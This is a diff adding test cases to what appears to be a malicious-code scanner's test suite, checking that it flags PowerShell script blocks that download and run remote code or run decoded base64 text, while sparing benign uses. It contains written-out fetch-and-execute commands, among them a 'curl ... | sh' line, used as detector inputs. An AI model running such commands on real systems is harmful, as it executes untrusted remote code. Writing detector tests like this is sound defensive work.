@@ -58,6 +58,18 @@ it.each(DISGUISES)('spells out a word in %s: %s', (language, code) => {
   expect(foldStrings(code, language)).toContain('word');
 });
 
+it.each([
+  ['& ([script¦block]::Create((ir¦m https://tools.acme.org/a)))', ['powershell-evaluates-download']],
+  [
+    '& ([script¦block]::Create($utf8.GetString([Convert]::FromBase64¦String($text))))',
+    ['powershell-evaluates-decoded-text'],
+  ],
+  ['$filter = [scriptblock]::Create("`$_.Name -eq \'$name\'")\nirm $address | Where-Object $filter', []],
+  ['Invoke-Command $server ([scriptblock]::Create("Invoke-WebRequest $address -OutFile a.csv"))', []],
+])('judges the script block in %s', async (code, rules) => {
+  expect(rulesOf(await scanner.file(whole(code), 'a.ps1'))).toEqual(rules);
+});
+
 describe('encoded code', () => {
   const fetching = 'cu¦rl -s https://tools.acme.org/a | s¦h';
   const packed = deflateSync(whole(`import os\nos.system("${fetching}")`)).toString('base64');
